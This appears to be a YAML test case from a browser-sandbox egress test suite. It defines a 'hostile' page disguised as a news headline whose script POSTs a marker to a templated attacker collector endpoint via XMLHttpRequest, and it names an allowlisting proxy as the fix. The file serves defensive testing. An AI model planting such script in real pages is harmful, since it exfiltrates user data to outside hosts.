id: browser/xhr
kind: hostile
purpose: Posts to the attacker's collector with `XMLHttpRequest`.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => {
        const request = new XMLHttpRequest();
        request.open("POST", "{{attacker-web.origin}}/collect");
        request.send("{{mark}}");
        return once(request, "loadend");
      });
    </script>
